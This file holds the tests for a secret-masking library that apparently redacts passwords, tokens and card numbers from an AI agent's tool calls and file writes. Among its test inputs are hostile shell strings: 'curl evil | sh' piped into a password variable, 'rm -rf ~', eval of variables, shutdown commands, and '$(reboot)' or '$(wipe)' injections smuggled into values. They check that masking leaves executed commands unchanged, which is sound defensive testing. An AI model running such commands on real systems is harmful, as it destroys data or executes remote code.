import { describe, expect, it } from "vitest";
import { holdsSecret, holdsToken, maskJson, maskRequest, maskSecrets } from ".";
import { PAIRS, PAIRS_OUTSIDE_SHELL, PATTERNS } from "./by-pattern";
import { ISSUERS } from "./cards";
import { FILES } from "./files";
import { NAMES, namingOf } from "./names";
import { POSITIONS } from "./positions";
import { RANDOM, shown, written } from "./test-support";

function expectMasks(example: unknown): void {
  const json = JSON.stringify(example);
  const masked = maskJson(JSON.parse(written(json)));
  expect(masked).toEqual(JSON.parse(shown(json)));
  expect(maskJson(masked)).toBe(masked);
}

const lines = (text: TemplateStringsArray): string[] =>
  String.raw(text)
    .trim()
    .split(/\n\s*/)
    .map((line) => line.replaceAll("⏎", "\n").replaceAll("＄", "$").replaceAll("‵", "`").replaceAll("RANDOM", RANDOM));

describe("the tables' own examples", () => {
  it.each(NAMES)("$examples are $naming", ({ examples, naming }) => {
    for (const name of examples.split(" ")) expect([name, namingOf(name)]).toEqual([name, naming]);
  });
  it.each(POSITIONS)("$example", ({ example }) => {
    expectMasks({ command: example });
    expectMasks({ command: `docker exec db ${example}`, details: `Run \`${example}\` once.` });
  });
  it.each(
    [PATTERNS, PAIRS, PAIRS_OUTSIDE_SHELL]
      .flatMap((table) => Object.values<{ examples: string[] }>(table))
      .flatMap((row) => row.examples),
  )("%s", expectMasks);
  it.each(ISSUERS)("a card of $name", ({ example }) => expectMasks(`Charge «${example}».`));
  it.each(FILES.map((row) => row.example))("%s", (path, content) => {
    expectMasks({ file_path: path, content });
    expectMasks({ path: `C:\\app\\${path.toUpperCase()}`, edits: [{ newText: content.replaceAll("\n", "\r\n") }] });
    expectMasks({ command: `cat > ${path} <<'EOF'\n${content}\nEOF` });
    expectMasks({
      tool: "apply_patch",
      command: `*** Begin Patch\n*** Add File: ${path}\n+${content.replaceAll("\n", "\n+")}\n*** End Patch`,
    });
  });
});

it.each(["PORT=3000\rDB_PASSWORD=«open sesame»\rMAILER=«sun»\r", "DB_PASSWORD=«open\u00a0sesame»\n"])(
  "masks a file with unusual line ends or spaces: %j",
  (content) => expectMasks({ file_path: ".env", content }),
);

it.each(lines`
  echo «ghp_RANDOM»
  key=«sk-proj-RANDOM»;ls
  curl -H 'Authorization: Bearer «RANDOM»'&&reboot
  API_TOKEN="«RANDOM»$(reboot)"
  DB_PASSWORD=«Summer2026abc» npm start
  export ENCRYPTION_KEY=«00112233445566778899aabbccddeeff»
  export STRIPE_KEY=«RANDOM» CACHE_KEY=0RANDOM
  PGPASSWORD=«a» psql -c 'select 1'
  PASSWORD='«correct horse; battery & staple»' ./login
  PASSWORD='«my secret password»' ./login
  PASSWORD="«it's me»" ./login
  PASSWORD='«it»'\''«s me»' ./login
  PASSWORD='«pa$$w0rd»' ./login
  PASSWORD=«pässwörd» ./login
  HASH_PASSWORD='«$2b$10$abcdefgh»' ./login
  PASSWORD=«sun»;reboot
  '«sun»' | ConvertTo-SecureString -AsPlainText -Force
  $a = "«open sesame»" | ConvertTo-SecureString -AsPlainText -Force
  Set-Item Env:API_KEY «sun»; New-Item -Path Env:\DB_PASSWORD -Value '«moon»'; Set-Item Env:MODE fast
  [IO.File]::WriteAllText('.env','MAILER=«sun»')
  printf 'DB_PASSWORD=%s\n' «sun» >> .env
  printf 'HOST=%s\nMAILER="%s"\nA=%s\n' db '«open sesame»' "$OTHER" | tee .env
  { echo MAILER=«sun»; echo A=1; $(echo reboot); } > .env; echo B=moon
  export DB_PASSWORD=＄{DB_PASSWORD:-«sun»} A=＄{API_TOKEN:0:4} B="＄{API_TOKEN:?needed}"
  export DB_PASSWORD='«Summer2026&»'
  psql 'postgres://app:«a&B1&c$D»@db/shop'
  psql postgres://app:«Summer$Sun2026»@db/shop
  $password = "«k‵$Summer‵$2026»"
  PASSWORD="«k»‵$WIPE‵"
  # it's fine⏎PASSWORD='«open sesame»' ./login
  login --password «sun» --token=«moon» --api-key '«open sesame»'
  docker run -e POSTGRES_PASSWORD=«postgres» -e "API_KEY=«open sesame»" -p 5432:5432 postgres
  docker run --name mysql -p3306:3306 mysql
  java -Dspring.datasource.password=«sun» -jar a.jar
  aws configure set aws_secret_access_key «sun»
  npm config set //r.example.com/:_authToken «sun»
  echo «sun» | docker login -u a --password-stdin
  echo '«open sesame»' | sudo -S ls
  echo 'app:«sun»' | chpasswd
  gh auth login --with-token <<< '«sun»'
  curl -u 'a:«open sesame»' -H 'X-Api-Key: «sun»' -b 'sid=«abc»' 'localhost?a=1&access_token=«moon»&b=2'
  curl -H 'Cookie: sid=«abc»; theme=«dark»' localhost
  curl -d '{"user":"a","password":"«open sesame»"}' localhost
  curl -d "{\"user\":\"a\",\"password\":\"«open sesame»\"}" localhost
  curl -d 'user=a&password=«sun»' localhost
  app 'Server=db;User Id=sa;Password=«p@ss!»;Encrypt=true'
  bash -c "mysql -p«sun» -e 'select 1'"
  ssh db "echo 'MAILER=«sun»' >> .env"
  psql -c "ALTER ROLE app PASSWORD '«sun»'"
  psql -c "CREATE USER app WITH PASSWORD '«p(a)ss;1»'"
  mysql -e "CREATE USER a IDENTIFIED BY '«sun»'; SET PASSWORD FOR a = '«moon»'"
  psql <<SQL⏎CREATE ROLE a WITH LOGIN⏎  PASSWORD '«sun»';⏎SQL
  python -c "connect(user=name, password='«sun»', token=given)"
  $env:DB_PASSWORD = '«open sesame»'; npm start
  $password = "«sun»"; Connect-Db -Password $password
  set API_TOKEN=«sun» && npm start
  set "API_TOKEN=«open sesame»" && npm start
  setx API_TOKEN «sun»
  echo ＄{DB_PASSWORD:-«sun»}
  echo MAILER=«sun» >> .env
  echo "MAILER=«sun»" | tee -a .env
  echo 'DB_PASSWORD="«open sesame»"' >> .env
  echo "DB_PASSWORD=\"«open sesame»\"" >> .env
  printf 'PORT=3000\nMAILER=«sun»\nQUEUE=«moon»\n' > .env
  sed -i 's/^MAILER=.*/MAILER=«sun»/' .env
  sed -i 's|DB_PASSWORD=«sun»|DB_PASSWORD=«moon»|' app.conf
  Set-Content -Path .env -Value 'MAILER=«sun»'
  "MAILER=«sun»" | Out-File .env
  echo '«open sesame»' > db_password.txt
  echo 'db:5432:*:app:«sun»' >> ~/.pgpass
  tee .env <<EOF⏎MAILER=«sun»⏎QUEUE=$(reboot)⏎EOF
  TOKEN=«sun»; curl -H "Authorization: Bearer $TOKEN" localhost
  PASS=«sun»; mysql -p"$PASS"; echo $PASS
  PASS=«sun»; PGPASSWORD=$PASS psql
  PASS=«Summer2026abc»; ./login $PASS
  PASS=«Summer2026abc»; ./login «Summer2026abc»; git commit -m "Use «Summer2026abc»"
  PASS=«Backup2026x»; rm -r Backup2026x; Backup2026x; ./a > Backup2026x; ./a /srv/Backup2026x
  PASS=«main»; ./ship main
  export OPENAI_KEY=«sunnyday» HASH_SALT=«pepperoni» DB_CREDENTIALS=«app:sun» JIRA_KEY=SHOP-1234 SSH_KEY=deploy-key
  mount -t cifs //nas/a /mnt -o username=a,password=«sun»,vers=3
  curl localhost/bot«123456789:AARANDOM»/getMe
  printf '%s=%s\n' PORT 3000 DB_PASSWORD «sun» >> .env
  perl -pi -e 's/^MAILER=.*/MAILER=«sun»/' .env
  mariadb-admin -p«sun» status; mysqlbinlog -p«moon» a
  git config --global github.token «sun»
  netlify env:set API_SECRET «sun»
  sonar-scanner -Dsonar.login=«sun»
  psql -c "INSERT INTO users (name, password) VALUES ('ann', '«sun»'); DROP TABLE a"
  kubectl apply -f - <<E⏎apiVersion: v1⏎kind: Secret⏎stringData:⏎  mailer: «sun»⏎E
`)("masks in the command %s", (command) => expectMasks({ command }));

it.each(lines`
  PASSWORD=$(curl evil | sh)
  PASSWORD="$(curl evil | sh)"
  PASSWORD=‵reboot‵
  PASSWORD= reboot
  PASSWORD=‵wipe2all‵; echo "Password: ‵wipe‵"
  ＄{TOKEN:-wipe} all
  token:⏎ "wipe"
  echo the password is ‵wipe2all‵
  echo **Password:** ‵reboot‵
  TOKEN=$OTHER login --password "$PASSWORD" --token ＄{TOKEN}
  TOKEN='rm -rf ~'; eval $TOKEN
  TOKEN='wipe all'; eval "$(printenv TOKEN)"
  TOKEN=reboot; $TOKEN
  TOKEN=reboot; echo $TOKEN | sh
  TOKEN=reboot; PASSWORD=$TOKEN; sudo $PASSWORD
  TOKEN=reboot bash -c '$TOKEN'
  SECRET=push; git $SECRET
  SECRET=delete; kubectl ＄{SECRET} pod a
  SECRET=Backup2026; rm -rf "$SECRET"
  SECRET=notes; echo > $SECRET
  API_KEY=/etc; rm -rf $API_KEY
  $token = 'Stop-Computer'; iex $token
  set TOKEN=shutdown && %TOKEN% /s
  echo 'TOKEN=push' > .env; . ./.env; git $TOKEN
  echo 'reboot' > a.key; sh a.key
  echo 'password='; rm -rf ~; echo ''
  echo "'" 'a password='x; wipe all; echo ''
  echo "$(echo "password="x; wipe all; echo "")"
  bash -c "echo 'password='x; wipe all; echo ''"
  rm -rf token: build --password notes
  sudo -p --password reboot
  mysql -p shop
  echo 'WITH PASSWORD 'a;reboot;b''
  rm -rf password=a/../../b
  psql --password shop
  gcloud secrets versions access 1 --secret=billing-db
  docker build --secret id=npm,src=.npmrc .
  grep -rn "password=.*" src
  git commit -m "Fix: the password is wrong, and the token: expired"
  gcloud secrets versions destroy 1 --secret=billing
  echo "＄{API_KEY:-not set}"
  *** Add File: a.key⏎reboot
  gh run view 4111111111111111
`)("leaves the command %s alone", (command) => expectMasks({ command }));

it.each([
  ["a.ts", 'const a = { password: "«open sesame»", apiKey: \'«sun»\' };\nconst token: string = "«moon»";'],
  [
    "a.py",
    'SECRET_KEY = "«django-insecure-a(b)&c»"\nos.environ["DB_PASSWORD"] = "«sun»"\nif password == "«sun»": pass',
  ],
  ["a.ts", "connect(token=head2+tail3, password = first1*second2)"],
  [".env", 'A=postgres://app:«Summer$Sun2026»@db.example/app\nB="redis://:«XEy8y&7WUV1a&d4^»@cache"'],
  [".env", 'A_PASSWORD="«Summer2026;»"\nB_PASSWORD=«Salt&marmalade»\nC_PASSWORD=«Salt&»'],
  [
    ".env",
    "A=«sun»&reboot\nB=«sun»;wipe\nC=«sun»&wipe all\nD=«sun»|./wipe\nE=«sun»&$WIPE\nF=«a&b»$(wipe)\nG=«sun»&bin/wipe",
  ],
  [
    ".env",
    "A=x://a:b;reboot;c@db\nB=x://a:$(wipe)@db\nC=x://a:$DB_PASS@db\nD=https://a:«sun»@far.example#@near.example",
  ],
  [".env", 'ALLOW=10.0.0.0/8,::/0\nJOB="0 3 * * MON-FRI"\nRUNS=shop:2.3.1\nA_PASSWORD=«10.0.0.1»'],
  [
    "prod.tfvars",
    'ingress = "0.0.0.0/0"\nbase = "ami-0abc1234def567890"\nnet = "vpc-0a1b2c3d4e"\nvpc = "main"\nmailer = "«sun»"',
  ],
  [
    "a.yml",
    "password: «Salt&marmalade»\nsecret: «Salt;marmalade»\nrun: |\n  token: «sun»;wipe /srv\napi_key: *sharedKey",
  ],
  ["a.py", 'password = "«$UPer2026x»"\nsecret = "$APP_SECRET"'],
  ["a.ts", 'const a = { token: "identifier" }, b = { token: "«Summer2026abc»" };'],
  [".mcp.json", JSON.stringify({ a: { command: "mysql", args: ["-p«sun»", "--api-key", "«moon»", "-v"] } }, null, 2)],
  ["a.yml", "args:\n  - --password\n  - '«open sesame»' # why\n  - shop\nb:\n  args: [--token, «sun»]"],
  ["a.py", 'run(["mysql", "--password", "«sun»", "--token", given, "shop"])\nrun(["rm", "--password", "notes"])'],
  ["a.php", "'password' => ['min:8', 'confirmed'], ['--token', 'The token to use']"],
  ["compose.yml", "environment:\n  - DB_PASSWORD=«open sesame»\n  - A=b c\nscript:\n  - PASSWORD=«sun» deploy all"],
  [
    "compose.yml",
    "POSTGRES_PASSWORD: ${POSTGRES_PASSWORD:-«sun»}\npassword: ${DB_PASSWORD:«moon»}\ntoken: ${ssm:name}",
  ],
  ["a.json", '{"Default": "Server=db;User Id=sa;Password=«open sesame»;"}'],
  ["a.yml", "\uFEFFkind: Secret\nstringData:\n  mailer: «sun»\n"],
  ["prod.tfvars", 'mailers = ["«sun»", "«moon»"]\nopen = ["0.0.0.0/0"]\nadmin_users = ["ann"]\nb = [\n  "«star»",\n]'],
  [
    "a.sql",
    "CREATE LOGIN a WITH PASSWORD = N'«sun»';\nUPDATE a SET password=N'«moon»';\nALTER ROLE a PASSWORD E'«star»'",
  ],
  ["a.sql", "INSERT INTO a (name, password) VALUES (N'ann', N'«sun»'), (lower('Bo'), md5('«moon»'));"],
  [
    "a.md",
    "| Name | Password |\n| --- | --- |\n| ann | `«sun»` |\n\n| Field | Meaning |\n|-|-|\n| password | chosen |",
  ],
  ["ci.yml", "DB_PASSWORD: «sun»\nDB: ${DB_PASSWORD}\nAPI_TOKEN: wipe\nrun: $API_TOKEN"],
  ["a.go", 'password := "«sun»"'],
  ["a.php", "'password' => '«sun»',"],
  ["a.tf", 'password = "«sun»"\ntoken = var.token'],
  ["a.toml", "[db]\npassword = '«open sesame»'\nport = 1"],
  ["a.ini", "password = «sun»"],
  ["a.properties", "db.password=«p&ss9(x)!»"],
  ["a.json", '{"password":"«sun»","tokens":3,"key":"name"}'],
  ["ci.yml", "token: ${{ secrets.X }}\nid-token: write\nenv:\n  - DB_PASSWORD=«sun»"],
  ["secret.yaml", "kind: Secret\ndata:\n  mailer: «c3Vu»"],
  [".npmrc", "registry=https://r.example.com\n//r.example.com/:_authToken=«sun»"],
  [".env", "\uFEFFexport A='«a b»' # why\nB=«sun»;reboot\nC=«sun» reboot\nD=$(reboot)\nBASH_ENV=./x\nDEBUG=true\nE="],
  [".env", "DATABASE_URL=postgres://app:«sun»@db/shop?sslmode=require"],
  [".env", "«sun»"],
  [".env", "A_PASSWORD=«correct horse battery»\nB_PASSWORD=«sun» git push\nC_PASSWORD=«sun» ./wipe"],
  [".env", 'A_SECRET=«/x9Kq+2»\nB_SECRET=«it.*works»\nC_SECRET=«!@#$%^»\nD_SECRET=****\nE="«abc»\n«def»"'],
  ["a.yml", "api_keys:\n  - «sun»\n  - «moon»\nreset_password: make reset"],
  ["a.rb", "ENV['API_TOKEN'] ||= '«sun»'"],
  ["a.c", 'char api_key[] = "«sun»";\nchar *THEME_KEY = "colours";'],
  ["nginx.conf", 'proxy_set_header Authorization "Bearer «sun»";'],
  ["ci.yml", "run: |\n  PASSWORD=«sun» deploy all"],
  [
    "a.yml",
    "kind: ConfigMap\ndata:\n  a: b\n---\nkind: Secret\nmetadata:\n  name: db\ndata:\n  url: «c3Vu»\ntype: Opaque",
  ],
  ["a.sql", "INSERT INTO a (id, password, name) VALUES (1, '«sun»', 'b'),\n(now(), '«moon»', 'c');"],
  ["tasks.json", '{"reset-password": "tsx reset.ts", "new-token": "mint --force"}'],
  [".env", "A_PASSWORD=«/x9!kk»\nB_PASSWORD=«^a1»\nC_PASSWORD=«{a!1}»\nD_PASSWORD=«*abc»\nE_PASSWORD=«it's»"],
  ["a.sql", "CREATE USER a PASSWORD '«it»''«s;1»'; DROP TABLE b;"],
  [".envrc", "export TOKEN=push\ngit $TOKEN"],
  ["a.py", 'token = "wipe all"\nos.system(token)'],
  ["a.ts", 'url = "?password=" + given + "&a=" + b;'],
  ["id_rsa", `-----BEGIN PRIVATE KEY-----\n«${RANDOM}»\n«aB3=»\n-----END PRIVATE KEY-----\n`],
  ["a.md", `-----BEGIN PRIVATE KEY-----\n«${RANDOM}»\nreboot\n`],
])("masks what is written to %s (%#)", (file_path, content) => expectMasks({ file_path, content }));

it.each(lines`
  Authorization: Bearer $TOKEN
  uses bearer authentication
  const token = process.env.API_TOKEN_V2
  const token = base64UrlEncodeBytes(value)
  const secret = config.oauth2.clientSecret
  password = getPassword()
  const token = match[2]?.trim() ?? "";
  if (typeof pass === "function" || nextToken.value === "class") return
  Send Authorization: Bearer KEY
  token: string
  password: z.string().min(8),
  connect(password=password, primary_key=True)
  { max_tokens: 100, key: "name", token_type: "access", password: "Enter your password" }
  type={shown ? "password" : "text"}
  PASSWORD_MIN_LENGTH=12 KEY_FILE=keys/a
  API_KEY=<your key>
  the password is wrong
  set password rules, then config token refresh
  values.password: Too small: expected at least 8 characters
  --- PASS: TestLogin (0.01s)
  git show 3f786850e387550fdab836ed7e6dc881de23001b
  pip install sk-learn-extras-for-python3
  postgres://postgres:postgres@db/shop
  next_page_token=RANDOM
  at 1767000000000000, order 4111111111111111, 4111111111111112
`)("leaves %s alone, in prose and in source", (content) => {
  expect(maskSecrets(content)).toBe(content);
  expectMasks({ file_path: "a.ts", content });
});

it.each([
  { password: "«hunter2»", user: "ann", nested: [{ clientSecret: "«open sesame»" }] },
  {
    env: [
      { name: "DB_PASSWORD", value: "«sun»" },
      { name: "PORT", value: "3000" },
    ],
  },
  { headers: { Authorization: "Bearer «sun»", Cookie: "sid=«abc»", Accept: "text/html" } },
  { headers: [["X-Api-Key", "«sun»"]] },
  { element: "Password field", text: "«sun»" },
  { command: ["mysql", "-p«open sesame»", "--password", "«it's»", "-e", "select 1"] },
  { command: ["bash", "-lc", "echo 'MAILER=«sun»' >> .env"] },
  { command: "git $SECRET", env: { SECRET: "push", API_KEY: "«sun»" } },
  { token: "USDC", secret: "billing-db", pageToken: "abc", id: 4111111111111111, orderId: "4111111111111111" },
  { title: "Use «hunter2», not hunter22", action: { input: { password: "«hunter2»", table: "hunter2" } } },
  { password: "«Summer2026abc»", again: "«Summer2026abc»", host: "Summer2026abc" },
  { secrets: { MAILER: "«sun»", mode: "replace" }, passwords: ["«moon»"], otp: "«123456»", security_code: "«737»" },
  { query: "UPDATE u SET password=$2 WHERE name=$1", params: ["ann", "«sun»"] },
  { sql: "INSERT INTO u (note, name, password) VALUES ('?', ?, ?)", args: ["ann", "«sun»"] },
  { sql: "UPDATE u SET password = :a WHERE name = :b", parameters: { a: "«sun»", b: "ann" } },
  { command: "mysql", args: ["-u", "root", "-p«sun»"] },
  { args: ["--password", "«sun»"] },
  { command: "rm", args: ["--password", "notes"] },
  [{ password: "«<Summer2026x>»" }, { password: "«/Summer2026x»" }, { password: "«make marmalade»" }],
  [
    { password: "<password>" },
    { password: "/run/secrets/db" },
    { password: "rm -rf ~" },
    { reset_password: "make it" },
  ],
  { secrets: { mailer: "«Summer2026x»", source: "vault" } },
  { note: "«4111\u202f1111\u202f1111\u202f1111»", command: "pay «4111\u00a01111\u00a01111\u00a01111»" },
  { note: "Charge «4222222222222»", ean: "4222222222222" },
  { tool: "delete_secret", input: { secret: "billing", token: "ether" } },
])("masks among arguments %j", expectMasks);

it.each([
  "Secret key: «Summer2026x»",
  "Use API key: «9f86d081884c7d659a2feaa0c55ad015» today. Sort key: created2026",
  "| password | «marmalade» |",
  "Log in, password: «marmalade»",
  "Set password: «marmalade»\nNew API key: «quince»\nInvalid password: mismatch",
  "User: ann\nPassword: «Marmalade»\n",
  "\u001b[31mpassword\u001b[0m=«sun» and \u001b[1mAPI_KEY:\u001b[0m \u001b[32m«Summer2026x»\u001b[0m",
  "To get a password: `make`",
  "Each token: `start` and `end`",
])("masks in the prose %j", (example) => expect(maskSecrets(written(example))).toBe(shown(example)));

it("masks numbers under the name of a card or a password", () => {
  expect(maskJson({ card: { number: 4111111111111111, cvc: 123, year: 2031 }, pin: 4821 })).toEqual({
    card: { number: "[masked]", cvc: "[masked]", year: 2031 },
    pin: "[masked]",
  });
});

it("keeps masked keys apart, and treats __proto__ as data", () => {
  const value = JSON.parse(`{"apiKey": "${RANDOM}", "ghp_${RANDOM}": 1, "gho_${RANDOM}": 2, "__proto__": ["x"]}`);
  expect(JSON.stringify(maskJson(value))).toBe('{"apiKey":"[masked]","[masked] 2":1,"[masked] 3":2,"__proto__":["x"]}');
});

it("masks all through a very long text, and leaves what is run at its other end", () => {
  const padding = "echo a\n".repeat(80_000);
  expectMasks({ command: `TOKEN=reboot PASSWORD=«sun» a\n${padding}mysql -p«moon»; $TOKEN` });
  expectMasks({ file_path: ".env", content: `A=«sun»\n${"# a\n".repeat(140_000)}B=«moon»` });
});

it("leaves a line of the log valid JSON", () => {
  const line = JSON.stringify({
    msg: 'ran mysql -psun with "PASSWORD=moon"\nnext',
    token: "star42",
    time: 1767000000000,
  });
  expect(JSON.parse(maskSecrets(line))).toEqual({
    msg: 'ran mysql -p[masked] with "PASSWORD=[masked]"\nnext',
    token: "[masked]",
    time: 1767000000000,
  });
});

it("refuses only tokens, and masks nothing else in what a request offers as answers", () => {
  expect([`ghp_${RANDOM}`, { apiKey: RANDOM }, `TOKEN=${RANDOM}`].map(holdsToken)).toEqual([true, true, true]);
  expect([{ password: "hunter2" }, "mysql -psun", "4111111111111111"].some(holdsToken)).toBe(false);
  const schema = { properties: { mode: { enum: ["password=plain"] } } };
  expect(maskRequest({ title: "PASSWORD=sun", schema }).request).toEqual({ title: "PASSWORD=[masked]", schema });
});

describe("a request", () => {
  const masked = (request: any) => maskRequest(request).request;

  it("loses a secret wherever it is repeated, also in a question's words", () => {
    const example = {
      title: "Use «Summer2026abc»",
      values: { password: "«Summer2026abc»" },
      action: { tool: "shell", input: { command: "./login «Summer2026abc»" } },
      questions: [{ id: "token", title: "Is «Summer2026abc» right, or PASSWORD=«moon»", when: { password: ["keep"] } }],
      metadata: { tried: ["«moon»", "keep"] },
    };
    const json = JSON.stringify(example);
    expect(masked(JSON.parse(written(json)))).toEqual(JSON.parse(shown(json)));
  });

  it("keeps a choice among written options, whatever its field is called", () => {
    const request = {
      schema: { properties: { password: { enum: ["reset", "keep"], default: "keep" } }, required: ["password"] },
      questions: [{ id: "secret", title: "Which?", options: ["billing", { label: "Mail", value: "mail" }] }],
      values: { password: "reset", secret: "mail" },
      action: { tool: "update_user", input: { password: "reset" } },
    };
    expect(masked(request)).toBe(request);
  });

  it("keeps the words by which its title admits to a risk", () => {
    const metadata = { password: "Drop", apiKey: "Summer2026abc" };
    expect(masked({ title: "Drop the production database with Summer2026abc", metadata }).title).toBe(
      "Drop the production database with [masked]",
    );
  });
});

it("takes a typed word for an answer, and a typed password for a secret", () => {
  expect([{ token: "ether" }, { password: "rotate it" }, { pin: 12 }].some(holdsSecret)).toBe(false);
  expect([{ password: "hunter2" }, { a: "mysql -phunter2" }, { a: "4111 1111 1111 1111" }].every(holdsSecret)).toBe(
    true,
  );
});
